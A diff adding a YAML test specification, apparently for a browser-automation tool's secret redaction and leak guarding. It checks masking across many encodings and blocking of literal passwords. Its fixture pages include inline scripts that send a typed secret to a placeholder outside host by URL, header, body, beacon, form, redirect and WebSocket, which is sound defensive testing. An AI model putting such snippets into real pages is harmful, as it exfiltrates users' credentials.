@@ -1,0 +1,140 @@
+# The secret is p@ss w/"rd&1<é>??~, and the control types the same text as a literal.
+- title: Redaction
+  guarded: {artifacts: .}
+  control: {artifacts: .}
+  defaults:
+    rule: S2
+    vary: &typed ["$env:JR_SECRET", "'${secret}'"]
+    steps: "fill input ${vary}\nget title"
+    witness: output
+  cases:
+    - {name: as it is, page: '<input oninput="document.title = value">', sign: 'ss w/'}
+    - {name: field's value, page: <input>, steps: "fill input ${vary}\nget value input\nsnapshot", sign: 'ss w/'}
+    - {name: percent-encoded, page: '<input oninput="document.title = encodeURIComponent(value)">', sign: 'ss%20w'}
+    - {name: partly percent-encoded, page: '<input oninput="document.title = encodeURI(value)">', sign: 'ss%20w'}
+    - {name: lower-case percent-encoded, page: '<input oninput="document.title = encodeURIComponent(value).toLowerCase()">', sign: 'ss%20w'}
+    - {name: JSON, page: '<input oninput="document.title = JSON.stringify({value})">', sign: 'ss w/'}
+    - name: JSON with every character escaped
+      page: <input oninput="document.title = value.replace(/./g, (c) => '\\u' + c.charCodeAt().toString(16).padStart(4, 0))">
+      sign: u0073\\+u0073
+    - {name: HTML, page: '<input oninput="p.textContent = value"><p id="p">', steps: "fill input ${vary}\nget html p", sign: 'rd&amp;1'}
+    - {name: HTML by numbers, page: '<input oninput="document.title = value.replace(/./g, (c) => ''&#'' + c.charCodeAt() + '';'')">', sign: '#115;&#115'}
+    - {name: base64, page: '<input oninput="document.title = btoa(unescape(encodeURIComponent(value)))">', sign: cEBzcyB3}
+    - {name: base64 of Latin-1, page: '<input oninput="document.title = btoa(value)">', sign: cEBzcyB3}
+    - {name: Basic credentials, page: '<input oninput="document.title = btoa(unescape(encodeURIComponent(''user:'' + value)))">', sign: QHNzIHcv}
+    - name: URL-safe base64
+      page: <input oninput="document.title = btoa(unescape(encodeURIComponent('a' + value))).replaceAll('+', '-').replaceAll('/', '_')">
+      sign: c3Mgdy8i
+    - name: GET form, then the URL and a HAR
+      page: '<form action="/x"><input name="q"></form>'
+      steps: "network har start\nfill input ${vary}\npress Enter\nget url\nnetwork requests\nnetwork har stop ${id}.har"
+      sign: ss(\+| )w
+    - name: POST form in a HAR
+      page: '<form action="/x" method="post"><input name="q"></form>'
+      steps: "fill input ${vary}\nnetwork har start\npress Enter\nnetwork har stop ${id}.har"
+      sign: ss(\+| )w
+    - name: console and errors
+      page: '<input oninput="console.log(value, {value}); throw new Error(value)">'
+      steps: "fill input ${vary}\nconsole --clear\nerrors --clear"
+      sign: 'ss w/'
+    - {name: dialog, page: '<input><button onclick="alert(previousSibling.value)">Go</button>', steps: "fill input ${vary}\nclick button", sign: 'ss w/'}
+    - {name: failure, page: <input>, steps: "fill input ${vary}\nexpect --timeout 1 value input other", sign: 'ss w/', expect: {fails: EXPECT_FAILED, says: "$env:JR_SECRET"}}
+    - {name: refused URL, page: '<input oninput="fetch(''${off}/?'' + encodeURIComponent(value))">', sign: 'ss%20w', expect: {listed: H4}}
+    - name: screenshot
+      rule: S8
+      page: '<input style="color: #f0f; font: bold 40px sans-serif; width: 600px; caret-color: black">'
+      steps: "fill input ${vary}\nscreenshot ${id}.png"
+      witness: picture
+    - name: audit trail
+      rule: O6
+      page: '<form action="/x"><input name="q"></form>'
+      steps: "fill input ${vary}\npress Enter"
+      witness: audit
+      sign: ss\+w
+
+- title: Redaction before truncation
+  guarded: {max-output: 8}
+  control: {max-output: 8}
+  cases:
+    - {name: cut in the middle, rule: S2, vary: *typed, page: <input>, steps: "fill input ${vary}\nget value input", witness: text, sign: ^p@ss}
+
+- title: Typing
+  defaults:
+    rule: S3
+    page: '<label>Word <input type="password" oninput="tell()"></label>'
+    vary: [literal-word, "$env:JR_SECRET"]
+    witness: site
+    sign: GET /told
+    expect: {fails: UNSAFE_SECRET S3}
+  cases:
+    - {name: literal password by fill, steps: "fill input ${vary}"}
+    - {name: literal password by type, steps: "type input ${vary}"}
+    - {name: literal password by find, steps: "find label Word fill ${vary}"}
+    - {name: literal password by keyboard, steps: "focus input\nkeyboard type ${vary}"}
+    - {name: literal password by inserttext, steps: "focus input\nkeyboard inserttext ${vary}"}
+    - name: literal password in a frame
+      page: '<iframe src="/frame"></iframe>'
+      files: {/frame: '<input type="password" oninput="parent.tell()">'}
+      steps: fill input ${vary}
+    - {name: literal password is not echoed, page: '<input type="${vary}">', vary: [password, text], steps: "fill input literal-word\nget value input", witness: output, sign: literal-word}
+    - name: snapshot of a password field
+      page: '<input aria-label="Word" type="${vary}" value="preset-word">'
+      vary: [password, text]
+      steps: snapshot
+      witness: output
+      sign: preset-word
+      expect: {quiet: true}
+    - {name: unset variable, rule: S1, vary: ["$env:JR_UNSET", "$env:JR_SECRET"], steps: "fill input ${vary}", expect: {fails: UNSAFE_SECRET S1}}
+    - {name: short variable, rule: S1, vary: ["$env:JR_SHORT", "$env:JR_SECRET"], steps: "fill input ${vary}", expect: {fails: UNSAFE_SECRET S1}}
+
+# The control opens the other host, which makes it one of the journey's own.
+- title: Headers and credentials
+  guarded: &both {allow: [127.0.0.1]}
+  control: *both
+  defaults:
+    rule: S5
+    vary: ["${site}/blank", "${off}/blank"]
+    page: '<img src="${off}/x"><img src="/302">'
+    files: {/302: {status: 302, headers: {Location: "${off}/y"}}}
+  cases:
+    - {name: header to an allowed host, before: "set headers '{\"X-Token\": \"t\"}'\nopen ${vary}", sign: X-Token}
+    - {name: credentials to an allowed host, before: "open ${vary}\nset credentials user $env:JR_OTHER", sign: Authorization}
+
+- title: Secrets stay with their hosts
+  guarded: *both
+  control: *both
+  defaults:
+    rule: S7
+    vary: *typed
+    steps: fill input ${vary}
+    expect: {fails: UNSAFE_SECRET S7}
+  cases:
+    - {name: to its own host, page: '<input oninput="fetch(''http://localhost:${port}/x'', {method: ''POST'', body: value})">', sign: ss w/, expect: {works: true}}
+    - {name: in a URL, page: '<input oninput="new Image().src = ''${off}/?'' + encodeURIComponent(value)">', sign: ss%20w}
+    - {name: in a header, page: '<input oninput="fetch(''${off}/x'', {headers: {''X-A'': btoa(value)}})">', sign: cEBzcyB3}
+    - {name: in a JSON body, page: '<input oninput="fetch(''${off}/x'', {method: ''POST'', body: JSON.stringify({value})})">', sign: ss w/}
+    - {name: in a beacon over HTTPS, page: '<input oninput="navigator.sendBeacon(''${tlsoff}/x'', value)">', sign: ss w/}
+    - {name: in a form, page: '<form action="${off}/x" method="post"><input name="q"></form>', steps: "fill input ${vary}\npress Enter", sign: ss\+w}
+    - name: in a multipart body
+      page: <input oninput="data = new FormData; data.append('q', value); fetch('${off}/x', {method:'POST', body:data})">
+      sign: ss w/
+    - name: in a body kept by 307
+      page: <input oninput="fetch('/307', {method:'POST', body:value})">
+      files: {/307: {status: 307, headers: {Location: "${off}/x"}}}
+      sign: ss w/
+    - name: in a WebSocket message
+      page: <input oninput="s = new WebSocket('ws://127.0.0.1:${port}/'); s.onopen = () => s.send(value)">
+      sign: ss w/
+    - name: typed on another host
+      rule: S6
+      page: <input oninput="fetch('/typed')">
+      steps: "fill input ${vary}\nopen ${off}/\nfill input ${vary}"
+      sign: GET /typed
+      expect: &elsewhere {fails: UNSAFE_SECRET S6}
+    - name: typed into a frame of another host
+      rule: S6
+      page: '<input id="own"><iframe src="${off}/frame"></iframe>'
+      files: {/frame: <input id="framed" oninput="fetch('/typed')">}
+      steps: "fill #own ${vary}\nfill #framed ${vary}"
+      sign: GET /typed
+      expect: *elsewhere
